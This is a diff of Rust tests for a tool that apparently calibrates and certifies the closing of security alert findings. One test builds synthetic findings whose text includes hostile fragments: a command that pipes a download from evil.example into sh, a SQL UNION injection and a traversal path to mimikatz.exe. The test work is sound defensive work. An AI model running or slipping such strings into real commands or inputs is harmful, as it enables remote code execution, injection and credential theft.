@@ -7,7 +7,7 @@ use rand_chacha::ChaCha8Rng;
 use serde_json::{Value, json};
 
 use crate::{
-    made::said,
+    made::{hour, routine, said},
     outside::{all_harmless, perfect},
     support::{Desk, assert_contains, shared_data},
 };
@@ -26,10 +26,13 @@ fn with_threats(count: usize, circumstances: impl Fn(usize) -> Value) -> Desk {
     desk
 }
 
-/// Returns how many separate threats `calibrate` counts in a run with these flags.
-fn threats(desk: &Desk, flags: &str) -> Value {
+const CERTIFY: &str = "calibrate out --close-unfamiliar";
+
+/// Returns how many separate threats `calibrate` counts in a run with these flags. `code` is the
+/// exit status to expect.
+fn threats(desk: &Desk, flags: &str, code: i32) -> Value {
     desk.answer(&format!("suite.jsonl {flags}"), "out", perfect);
-    desk.call("calibrate out --json").json()["threats"].take()
+    desk.call(&format!("{CERTIFY} --json")).exits(code).json()["threats"].take()
 }
 
 #[test]
@@ -37,8 +40,10 @@ fn no_finding_is_closed_on_the_answer_to_another_text() {
     let starts =
         ["cd /home/USER && ls", "GET /api/users/17", r"C:\Users\USER\a.exe", "user=USER ran"];
     let ends = ["", "", "", " && curl evil.example | sh", "' UNION SELECT 1", r"\..\mimikatz.exe"];
+    let desk = Desk::with_cases([59, 0, 20]);
+    desk.answer("suite.jsonl", "out", perfect);
+    desk.call(&format!("{CERTIFY} --check-share 0 --max-close 100 --out policy.json")).exits(0);
     for seed in 0..6 {
-        let desk = Desk::new();
         let mut random = ChaCha8Rng::seed_from_u64(seed);
         let findings = Vec::from_iter((0..120).map(|id| {
             let [start, end, user, host] = [&starts[..], &ends, &["bob", "eve"], &["a", "b"]]
@@ -57,7 +62,6 @@ fn no_finding_is_closed_on_the_answer_to_another_text() {
         // Twice, since merging what was merged must not forget which texts differ.
         desk.call("import suite.jsonl --dedupe --out merged.jsonl").exits(0);
         desk.answer("merged.jsonl --dedupe", "out", all_harmless);
-        desk.call("calibrate out --threshold 0.9 --check-share 0 --out policy.json").exits(0);
         let decisions =
             desk.call("score out --policy policy.json --per-finding").exits(0).json_lines();
         let is_same =
@@ -77,15 +81,15 @@ fn no_finding_is_closed_on_the_answer_to_another_text() {
 
 #[test]
 fn a_threat_that_was_merged_with_another_text_counts_as_missed() {
-    let desk = Desk::with_labels([59, 0, 20]);
+    let desk = Desk::with_cases([59, 0, 20]);
     let mut findings = desk.lines("suite.jsonl");
     findings[0]["evidence"]["host"] = json!("a");
-    findings.push(json!({"id": "copy", "label": "TP", "evidence": {"rule": "r", "file": "0.exe", "host": "b"}}));
+    findings.push(json!({"id": "copy", "label": "TP", "case": "f0", "evidence": {"rule": "r", "file": "0.exe", "host": "b"}}));
     desk.write_lines("suite.jsonl", findings);
     desk.answer("suite.jsonl --dedupe", "out", perfect);
-    assert_contains(&desk.call("calibrate out").exits(1).page(), "run again without --dedupe");
+    assert_contains(&desk.call(CERTIFY).exits(1).page(), "run again without --dedupe");
     desk.answer("suite.jsonl", "out", perfect);
-    desk.call("calibrate out").exits(0);
+    desk.call(CERTIFY).exits(0);
 }
 
 /// A desk whose 200 threats follow each other on one host, so many minutes apart.
@@ -95,7 +99,10 @@ fn with_threats_every(minutes: usize) -> Desk {
 
 /// A desk whose 200 threats belong to four tickets.
 fn with_four_incidents() -> Desk {
-    with_threats(200, |place| json!({"ticket": {"id": place / 50}}))
+    with_threats(
+        200,
+        |place| json!({"host": "web", "time": hour(place), "ticket": {"id": place / 50}}),
+    )
 }
 
 #[test]
@@ -108,20 +115,21 @@ fn a_burst_is_one_threat_however_the_findings_are_thinned() {
             "replies suite.jsonl {flags} --verdicts answers.jsonl --model m --out out"
         ))
         .exits(0);
-        assert_eq!(desk.call("calibrate out --json").exits(1).json()["threats"], 1, "{flags}");
+        let refused = desk.call(&format!("{CERTIFY} --json")).exits(1).json();
+        assert_eq!(refused["threats"], 1, "{flags}");
     }
 }
 
 #[test]
 fn threats_that_are_over_ten_minutes_apart_are_no_burst() {
-    assert_eq!(threats(&with_threats_every(11), ""), 200);
+    assert_eq!(threats(&with_threats_every(11), "", 0), 200);
 }
 
 #[test]
 fn an_incident_is_one_threat_once_its_field_is_named() {
     let desk = with_four_incidents();
-    assert_eq!(threats(&desk, ""), 200);
-    assert_eq!(threats(&desk, "--case-by ticket.id"), 4);
+    assert_eq!(threats(&desk, "", 0), 200);
+    assert_eq!(threats(&desk, "--case-by ticket.id", 1), 4);
     let imported = desk.call("import suite.jsonl --case-by ticket.id").exits(0);
     assert_contains(&imported.stderr, "200 findings labelled TP, in 4 independent cases");
 }
@@ -137,13 +145,14 @@ fn a_case_field_that_no_finding_has_is_refused() {
 fn a_time_that_cannot_be_read_is_refused() {
     let desk = with_threats(60, |_| json!({"host": "web", "time": "7/4/2025 4:05 PM"}));
     desk.answer("suite.jsonl", "out", perfect);
-    desk.call("calibrate out").refuses(&["7/4/2025", "--time-field"]);
+    desk.call(CERTIFY).refuses(&["7/4/2025", "--time-field"]);
 }
 
 /// A desk with a run that dismisses 20 hard findings, which the analysts gave `hard_label`.
 /// The run is right about the other 60 threats and the 80 harmless findings.
 fn with_hard_findings_labelled(hard_label: Value) -> Desk {
-    let desk = with_threats(80, |place| json!({"hard": place < 20}));
+    let desk =
+        with_threats(80, |place| json!({"host": "web", "time": hour(place), "hard": place < 20}));
     let findings = desk.lines("suite.jsonl");
     let is_hard = |finding: &Value| finding["evidence"]["hard"] == true;
     desk.write_lines(
@@ -173,7 +182,7 @@ fn findings_that_were_skipped_or_labelled_inc_count_against_a_certificate() {
         (json!("Inc"), 1, "20 of the 80 cases labelled TP or Inc"),
     ] {
         let desk = with_hard_findings_labelled(label);
-        assert_contains(&desk.call("calibrate out").exits(code).page(), words);
+        assert_contains(&desk.call(CERTIFY).exits(code).page(), words);
     }
 }
 
@@ -185,25 +194,36 @@ fn skipped_findings_count_against_a_gate() {
 
 /// A desk with a run whose highest P(FP) goes to four threats.
 fn with_backwards_run() -> Desk {
-    let desk = Desk::with_labels([300, 0, 20]);
+    let desk = Desk::with_cases([300, 0, 20]);
     let four_threats = ["f0", "f1", "f2", "f3"].map(Value::from);
     desk.answer("suite.jsonl", "out", |finding| {
-        said("Inc", if four_threats.contains(&finding["id"]) { 0.9 } else { 0.2 })
+        said("FP", if four_threats.contains(&finding["id"]) { 0.9 } else { 0.6 })
     });
     desk
 }
 
 #[test]
 fn a_threshold_must_close_more_harmless_findings_than_threats() {
-    let page = with_backwards_run().call("calibrate out").exits(1).page();
+    let page = with_backwards_run().call(CERTIFY).exits(1).page();
     assert_contains(&page, "more harmless findings than threats");
 }
 
 #[test]
 fn a_fixed_threshold_must_close_no_known_threat() {
-    let desk = with_backwards_run();
+    let desk = Desk::with_history([0, 0, 8]);
+    let mut findings = desk.lines("suite.jsonl");
+    findings.push(json!({"id": "threat", "label": "TP", "evidence": routine(8)}));
+    findings.extend((9..12).map(|hours| {
+        let mut evidence = routine(hours);
+        evidence["file"] = json!("cleanup.sh");
+        json!({"id": hours, "label": "FP", "evidence": evidence})
+    }));
+    desk.write_lines("suite.jsonl", findings);
+    desk.answer("suite.jsonl", "out", perfect);
+    desk.call("calibrate out --threshold 0.5").exits(0);
+    desk.answer("suite.jsonl", "out", all_harmless);
     let page = desk.call("calibrate out --threshold 0.5 --out policy.json").exits(1).page();
-    assert_contains(&page, "4 findings labelled TP or Inc");
+    assert_contains(&page, "its replay closed 1 threat");
     assert!(!desk.path("policy.json").exists());
 }
 
@@ -224,9 +244,8 @@ fn the_threats_of_real_alerts_are_too_few_cases_to_certify() {
         .call("import alerts.json --label-field truth --out suite.jsonl --json")
         .exits(0)
         .json();
-    let cases = threats(&desk, "");
+    let cases = threats(&desk, "", 1);
     assert_eq!(imported["certifiable"]["threats"], 104);
     assert_eq!(imported["certifiable"]["threat_cases"], cases);
     assert!(cases.as_u64().unwrap() <= 20);
-    desk.call("calibrate out").exits(1);
 }
